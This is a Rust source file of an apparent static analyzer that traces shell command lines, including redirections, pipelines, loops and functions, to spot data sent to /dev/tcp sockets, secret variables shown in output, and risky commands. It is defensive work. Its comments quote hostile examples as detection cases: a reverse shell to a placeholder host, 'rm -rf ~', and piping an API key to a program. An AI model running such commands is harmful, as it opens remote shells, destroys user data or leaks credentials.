//! Commands, loops, assignments and redirections.

use std::rc::Rc;

use super::syntax::tree::{
    Assigned, Assignment, Command, Function, Kind, List, Operation, Part, Pipeline, Redirect, Script, Word,
};
use crate::budget::Limit;
use crate::facts::{Access, Hazard, VariableReach};
use crate::jump::Jump;
use crate::path::Path;
use crate::placeholder::{SOME_NAME, UNKNOWN};
use crate::scope::{Chance, Scope};
use crate::secrecy::Container;
use crate::shell::Shell;
use crate::value::{Origin, Value};
use crate::wildcard::listed;

/// Programs that put a substitution's output in the environment and show none of it.
const LOADERS: [&str; 5] = ["export", "env", "eval", "source", "."];

/// Programs that a variable of their own name usually stands for, as `$RM` does in a Makefile.
const TOOL_VARIABLES: &str = "rm mv cp dd chmod chown rsync git docker kubectl helm terraform psql mysql aws";

/// A file that a command's standard output is redirected to.
struct Sink {
    name: Value,
    /// The working directory when it was opened. In `{ cd src; ls; } > out`, that is not `src`.
    folder: Path,
    appends: bool,
}

impl Shell {
    /// Follows the functions that were never called. An agent's shell may keep them for a later call.
    pub(crate) fn follow_uncalled_functions(&mut self) {
        let names: Vec<String> = self.functions.keys().cloned().collect();
        for name in names {
            if self.functions.get(&name).is_some_and(|function| !function.was_called && function.source.is_none()) {
                let args = vec![Value::unknown(); 9];
                let call = |shell: &mut Self| shell.call_function(&name, &args, &Value::default()).unwrap_or_default();
                self.conditional_if(true, |shell| shell.subshell(call));
            }
        }
    }

    /// Follows the function `name`, if the command line has defined one.
    fn call_function(&mut self, name: &str, args: &[Value], stdin: &Value) -> Option<Value> {
        let function = self.functions.get_mut(name)?;
        // What a script makes of the command line's function is judged more mildly than the line is.
        function.was_called |= !self.collector.following.is_in_script();
        if self.collector.following.is_sparing() {
            return Some(Value::unknown());
        }
        let body = Rc::clone(&function.body);
        let source = function.source.clone();
        let saved = std::mem::replace(&mut self.scope.positional, args.into());
        let outer_locals = self.scope.locals.replace(Vec::new());
        let outer_traps = self.traps.len();
        let follow = |shell: &mut Self| shell.nested(|shell| shell.command(&body, stdin));
        let output = self.back_at(source, |shell| shell.left_by(Jump::Return, follow));
        // `local t=$(mktemp -d); trap 'rm -rf "$t"' RETURN` needs `t`, which is about to go.
        for trap in self.traps.split_off(outer_traps.min(self.traps.len())) {
            if self.scope.has_local_in(&trap.code) {
                self.subshell(|shell| shell.follow_trap(&trap));
            } else {
                self.traps.push(trap);
            }
        }
        self.scope.positional = saved;
        self.scope.other_positionals.clear();
        for (name, values) in std::mem::replace(&mut self.scope.locals, outer_locals).unwrap_or_default() {
            self.scope.restore(&name, values);
        }
        Some(output)
    }

    pub(super) fn pipeline(&mut self, pipeline: &Pipeline, stdin: &Value) -> Value {
        let first = self.collector.facts.commands.len();
        let output = match pipeline.commands.as_slice() {
            [only] => self.command(only, stdin),
            stages => stages.iter().fold(stdin.clone(), |input, stage| self.stage(stage, &input)),
        };
        if pipeline.commands.iter().all(|command| matches!(command.kind, Kind::Simple { .. })) {
            self.collector.contain(first, Container::Pipeline(&output));
        }
        output
    }

    /// Follows one of several commands of a pipeline.
    fn stage(&mut self, stage: &Command, input: &Value) -> Value {
        let first = self.collector.facts.commands.len();
        let output = self.subshell(|shell| shell.command(stage, input));
        // `echo "$API_KEY" | cut -c1-4` and `echo "$API_KEY" | ./login` are not taken to show it.
        let program = self.collector.facts.commands[first..].iter().find_map(|command| command.argv.first());
        let passes_input_on = program.is_some_and(|program| listed("cat tee grep sort tr base64 xxd less", program));
        let has_variable = input.origins.iter().any(|origin| matches!(origin, Origin::PrintedVariable(_)));
        if has_variable && !passes_input_on { output.without_secret_variable() } else { output }
    }

    /// Follows `command` with each list of arguments that the shell may have.
    fn command(&mut self, command: &Command, stdin: &Value) -> Value {
        let others = std::mem::take(&mut self.scope.other_positionals);
        let take_arguments = |scope: &mut Scope, arguments| scope.positional = arguments;
        let outer_line = self.collector.following.source.as_ref().map(|source| source.line);
        if let Some(line) = command.line {
            self.collector.following.move_to_line(line);
        }
        let is_simple = matches!(command.kind, Kind::Simple { .. });
        let is_open = !others.is_empty() && self.collector.following.is_in_script() && !is_simple;
        let follow = |shell: &mut Self| {
            shell.also_with(others, take_arguments, |shell| shell.command_in_each_folder(command, stdin))
        };
        let output = if is_simple { self.doubting_guesses(follow) } else { self.conditional_if(is_open, follow) };
        if let Some(line) = outer_line {
            self.collector.following.move_to_line(line);
        }
        output
    }

    /// Follows `command` in each folder that the shell may be in.
    fn command_in_each_folder(&mut self, command: &Command, stdin: &Value) -> Value {
        let others = std::mem::take(&mut self.scope.other_folders);
        self.also_with(others, |scope, folder| scope.cwd = folder, |shell| shell.command_here(command, stdin))
    }

    /// Follows `body` as the shell is, and again as `apply` makes it with each of `others`. All the outcomes count.
    fn also_with<T>(&mut self, others: Vec<T>, apply: fn(&mut Scope, T), body: impl Fn(&mut Self) -> Value) -> Value {
        let mut ends = Vec::new();
        let mut outputs = Value::default();
        for other in others {
            let before = self.copy_of_scope();
            apply(&mut self.scope, other);
            outputs.inherit(&body(self));
            self.collector.following.leaving = None;
            ends.push(std::mem::replace(&mut self.scope, before));
        }
        let mut output = body(self);
        output.inherit(&outputs);
        ends.into_iter().for_each(|end| self.scope.merge(end, Chance::Possible, &self.place));
        output
    }

    fn command_here(&mut self, command: &Command, stdin: &Value) -> Value {
        if !self.spend(Limit::Commands, 1) || !self.spend(Limit::Expansion, stdin.weight()) {
            return Value::unknown();
        }
        if command.redirects.is_empty() {
            return self.watching_for_endless_jobs(&command.kind, |shell| shell.kind(&command.kind, stdin));
        }
        let index = self.begin(Vec::new());
        let mut input = None;
        let mut sinks = Vec::new();
        for redirect in &command.redirects {
            input = self.redirect(index, redirect, &mut sinks).or(input);
        }
        let stdin = input.as_ref().unwrap_or(stdin);
        let mut output = self.watching_for_endless_jobs(&command.kind, |shell| shell.kind(&command.kind, stdin));
        for sink in sinks {
            let folder = std::mem::replace(&mut self.scope.cwd, sink.folder);
            output = self.deliver(index, &sink.name, sink.appends, output);
            self.scope.cwd = folder;
        }
        output
    }

    /// Records a redirection. Returns the input that it gives, and adds to `sinks` where stdout goes.
    fn redirect(&mut self, index: usize, redirect: &Redirect, sinks: &mut Vec<Sink>) -> Option<Value> {
        match redirect {
            Redirect::Read(word) => {
                let mut input = Value::default();
                for file in self.fields(word) {
                    self.touch(index, Access::Read, &file, false);
                    self.note_socket(index, &file);
                    input.push(&self.contents(&file, false));
                }
                Some(input)
            }
            Redirect::HereString(word) => Some(self.string(word)),
            Redirect::HereDocument(body) => Some(body.get().map(|word| self.string(word)).unwrap_or_default()),
            Redirect::Write { target, append, stdout } => {
                for file in self.fields(target) {
                    self.touch(index, if *append { Access::Append } else { Access::Overwrite }, &file, false);
                    if *stdout {
                        sinks.push(Sink { name: file, folder: self.scope.cwd.clone(), appends: *append });
                    } else {
                        self.note_socket(index, &file);
                    }
                }
                None
            }
        }
    }

    /// Records the host of `/dev/tcp/HOST/22`, and says whether `file` is such a name.
    fn note_socket(&mut self, index: usize, file: &str) -> bool {
        let path = Value::from(&self.scope.resolve(file));
        let Some(address) = path.strip_prefix("/dev/tcp/").or_else(|| path.strip_prefix("/dev/udp/")) else {
            return false;
        };
        let host = address.split('/').next().unwrap_or(address).to_lowercase();
        self.collector.command(index).hosts.push(Value::from(host).to_word());
        true
    }

    /// Puts `output` in `sink`, and returns what still reaches the terminal.
    fn deliver(&mut self, index: usize, sink: &str, append: bool, output: Value) -> Value {
        if self.note_socket(index, sink) {
            self.collector.send(index, &output);
            // `bash -i >& /dev/tcp/HOST/9000 0>&1` takes its commands from that host.
            let started = self.collector.facts.commands.get(index + 1).map(|command| command.words());
            if matches!(started.as_deref(), Some([shell] | [shell, "-i"]) if listed("sh bash zsh dash", shell)) {
                self.collector.hazard(index + 1, Hazard::RunsDownload);
            }
        } else if self.scope.resolve(sink).text().as_str() != "/dev/null" {
            self.collector.reveal(&output);
            let mut contents = if append { self.contents(sink, false) } else { Value::default() };
            if !contents.is_empty() && !contents.ends_with('\n') {
                contents.text.push('\n');
            }
            contents.push(&output);
            self.remember(sink, contents);
        }
        Value::default()
    }

    fn kind(&mut self, kind: &Kind, stdin: &Value) -> Value {
        match kind {
            Kind::Simple { assignments, words } => self.simple(assignments, words, stdin),
            Kind::Subshell(script) => self.subshell(|shell| shell.walk(script, stdin)),
            Kind::Group(script) => self.walk(script, stdin),
            Kind::If(arms) => self.if_arms(arms, stdin),
            Kind::Case { subject, arms, falls_through } => self.case_arms(subject, arms, *falls_through, stdin),
            Kind::For { name, words, body, is_menu } => {
                if *is_menu {
                    self.collector.following.note_prompt();
                    self.collector.following.note_open_test();
                }
                self.left_by(Jump::Break, |shell| shell.for_loop(name, words.as_deref(), body, stdin))
            }
            Kind::While { condition, body, is_until } => self.left_by(Jump::Break, |shell| {
                let settled = shell.settled_turns(condition, body, *is_until, stdin);
                settled.unwrap_or_else(|| shell.while_loop(condition, body, stdin))
            }),
            Kind::Function { name, body } => {
                let source = self.collector.following.source.clone();
                // A sourced file must not hide the command line's own function.
                if source.is_none() || self.functions.get(name).is_none_or(|earlier| earlier.source.is_some()) {
                    self.functions.insert(name.clone(), Function { body: Rc::clone(body), was_called: false, source });
                }
                Value::default()
            }
            Kind::Arithmetic(expression) => {
                self.fields(expression);
                self.note_counting(expression);
                Value::default()
            }
            Kind::Test(words) => {
                self.all_fields(words);
                Value::default()
            }
        }
    }

    fn for_loop(&mut self, name: &str, words: Option<&[Word]>, body: &Script, stdin: &Value) -> Value {
        let mut items = match words {
            Some(words) => self.all_fields(words),
            None => self.scope.positional.to_vec(),
        };
        if items.is_empty() && self.collector.following.is_in_script() && self.argument_count() == Some(0) {
            return Value::default();
        }
        if items.is_empty() {
            items.push(Value::unknown());
        }
        // `for x in $LIST` may take no turn at all.
        let may_be_empty = items.iter().all(|item| item.contains([UNKNOWN, SOME_NAME]));
        // What `find` gives is as sure as what `*` does.
        let is_open = items.iter().all(|item| item.contains(UNKNOWN));
        let turns = |shell: &mut Self| {
            let mut output = Value::default();
            for item in items {
                if shell.collector.following.leaving.is_some() {
                    break;
                }
                shell.scope.set(name, item);
                output.push(&shell.turn(body, stdin));
            }
            output
        };
        self.conditional_if(is_open, |shell| if may_be_empty { shell.perhaps(turns) } else { turns(shell) })
    }

    pub(super) fn turn(&mut self, body: &Script, stdin: &Value) -> Value {
        self.left_by(Jump::Continue, |shell| shell.walk(body, stdin))
    }

    /// Takes the turns that a script's arguments settle, as in `while [ $# -gt 0 ]`. `None` if more may follow.
    fn settled_turns(&mut self, condition: &Script, body: &Script, is_until: bool, stdin: &Value) -> Option<Value> {
        let [List { pipelines, .. }] = condition.as_slice() else { return None };
        let [test] = pipelines.as_slice() else { return None };
        if let Some(output) = self.turns_over_options(test, body, stdin) {
            return Some(output);
        }
        let mut output = Value::default();
        while self.outcome(test)? != is_until && self.spend(Limit::Commands, 1) {
            let arguments = self.scope.positional.len();
            output.push(&self.turn(body, stdin));
            if self.collector.following.leaving.is_some() || self.scope.positional.len() == arguments {
                break;
            }
        }
        Some(output)
    }

    /// Takes one turn for each line of input, which is what `while read` does.
    fn while_loop(&mut self, condition: &Script, body: &Script, stdin: &Value) -> Value {
        let mut output = Value::default();
        for line in stdin.or_listed().trim_end().split('\n') {
            if !self.spend(Limit::Commands, 1) {
                break;
            }
            let line = stdin.with_text(line);
            let is_open = line.is_empty() || line.contains(UNKNOWN);
            output.push(&self.conditional_if(is_open, |shell| shell.turns_over_arguments(condition, body, &line)));
        }
        output
    }

    /// Takes one turn, and more for as long as each ends with other arguments, as after `shift`.
    fn turns_over_arguments(&mut self, condition: &Script, body: &Script, line: &Value) -> Value {
        let mut output = Value::default();
        let mut starts: Vec<Scope> = Vec::new();
        while starts.iter().all(|start| start.positional != self.scope.positional) && self.spend(Limit::Commands, 1) {
            output.push(&self.walk(condition, line));
            starts.push(self.copy_of_scope());
            output.push(&self.turn(body, &Value::default()));
        }
        // The loop may end before any of them.
        starts.into_iter().for_each(|start| self.scope.merge(start, Chance::Possible, &self.place));
        output
    }

    fn simple(&mut self, assignments: &[Assignment], words: &[Word], stdin: &Value) -> Value {
        let assigned = assignments.iter().filter_map(|assignment| match &assignment.value {
            Assigned::Scalar(word) => Some(word),
            Assigned::Array(_) => None,
        });
        if assigned.chain(words).any(|word| self.lacks_argument(word)) {
            self.note_jump("exit", &[]);
            return Value::default();
        }
        let first_inner = self.collector.facts.commands.len();
        let mut argv = self.all_fields(words);
        if let (Some(tool), Some(program)) = (self.tool_named_by(words.first()), argv.first_mut()) {
            *program = tool;
        }
        let program = argv.first().map_or("", |program| program);
        if LOADERS.contains(&program) && (program != "env" || argv.len() > 2) {
            let files = self.collector.facts.commands[first_inner..].iter_mut().flat_map(|command| &mut command.files);
            files.filter(|file| file.access == Access::Read).for_each(|file| file.access = Access::Load);
        }
        let lasting = matches!(program, "" | "export" | "local" | "declare" | "typeset" | "readonly");
        if matches!(program, "local" | "declare" | "typeset") {
            self.declare(assignments, &argv[1..]);
        }
        let shadowed: Vec<_> = assignments.iter().map(|assignment| self.scope.assigned(&assignment.name)).collect();
        let first_variable = self.collector.facts.variables.len();
        assignments.iter().for_each(|assignment| self.assign(assignment));
        let reach = match program {
            "" | "local" | "readonly" => VariableReach::Shell,
            _ if lasting => VariableReach::Exported,
            _ => VariableReach::OneCommand,
        };
        self.collector.set_reach(first_variable, reach);
        if lasting && !assignments.is_empty() {
            return Value::default();
        }
        let args = argv.get(1..).unwrap_or_default();
        self.note_jump(program, args);
        let output = self.function_or_program(&argv, stdin);
        for (assignment, values) in assignments.iter().zip(shadowed) {
            self.scope.restore(&assignment.name, values);
        }
        output
    }

    /// `rm` for a first word `$RM`, if the line has not set that variable.
    fn tool_named_by(&self, word: Option<&Word>) -> Option<Value> {
        let [Part::Parameter { name, operation: Operation::Plain, .. }] = word?.as_slice() else { return None };
        let tool = name.trim_end_matches("_BIN").trim_end_matches("_CMD").to_lowercase();
        (listed(TOOL_VARIABLES, &tool) && self.scope.assigned(name).is_none()).then(|| Value::from(tool))
    }

    fn function_or_program(&mut self, argv: &[Value], stdin: &Value) -> Value {
        let Some((name, args)) = argv.split_first() else { return Value::default() };
        let in_script = self.collector.following.is_in_script();
        let is_from_file = self.functions.get(&name.text).is_some_and(|function| function.source.is_some());
        match self.call_function(name, args, stdin) {
            // A sourced file that defines `rm` must not hide the `rm -rf ~` of the command line.
            Some(output) if in_script || !is_from_file => output,
            _ => {
                let output = self.run(argv, stdin);
                if in_script && name.text == "exec" && !args.is_empty() {
                    self.note_jump("exit", &[]);
                }
                output
            }
        }
    }

    /// Makes the variables of `local a=1 b` the running function's own, unless an option such as `-rg` says global.
    fn declare(&mut self, assignments: &[Assignment], words: &[Value]) {
        let (options, unassigned): (Vec<_>, Vec<_>) = words.iter().partition(|word| word.starts_with('-'));
        if self.scope.locals.is_none() || options.iter().any(|option| option.contains(['g', 'p'])) {
            return;
        }
        assignments.iter().for_each(|assignment| self.scope.make_local(&assignment.name));
        for name in unassigned {
            self.scope.make_local(name);
            self.scope.set(name, Value::unknown());
        }
    }

    fn assign(&mut self, Assignment { name, append, value }: &Assignment) {
        let mut values = match self.scope.assigned(name) {
            Some(earlier) if *append => earlier.to_vec(),
            _ => Vec::new(),
        };
        self.spend(Limit::Expansion, 16 + values.iter().map(|value| value.weight() + 16).sum::<usize>());
        let earlier_guesses = self.collector.following.guesses;
        let was_undecided = *append && self.scope.is_undecided(name);
        let first = self.collector.facts.commands.len();
        match value {
            Assigned::Array(words) => values.append(&mut self.all_fields(words)),
            Assigned::Scalar(word) if values.is_empty() => values = self.alternatives(word),
            Assigned::Scalar(word) => {
                let suffix = self.string(word);
                values.iter_mut().for_each(|value| value.push(&suffix));
            }
        }
        self.collector.contain(first, Container::Variable);
        let assignment = Value::from(format!("{name}={}", Value::join(&values, " ").text)).to_word();
        if self.spend(Limit::Expansion, assignment.weight()) {
            self.collector.assign(assignment);
        }
        self.scope.set_all(name, values);
        if was_undecided || self.collector.following.guesses != earlier_guesses {
            self.scope.undecided.insert(name.clone());
        }
    }

    /// The output of `$(…)`.
    pub(super) fn substitute(&mut self, script: &Script) -> Value {
        let first = self.collector.facts.commands.len();
        let mut output = self.subshell(|shell| shell.walk(script, &Value::default()));
        self.note_branching_output(first);
        output.text.truncate(output.trim_end_matches('\n').len());
        // `$(<file)` has no program, and yet gives the file's contents.
        if let [List { pipelines, .. }] = script.as_slice()
            && let [Pipeline { commands, .. }] = pipelines.as_slice()
            && let [Command { kind: Kind::Simple { words, .. }, .. }] = commands.as_slice()
            && words.is_empty()
            && let Some(file) = self.collector.facts.commands.last().and_then(|command| command.files.last())
        {
            return Value::from_origin(Origin::File { path: file.path.clone(), recursive: false });
        }
        output
    }
}
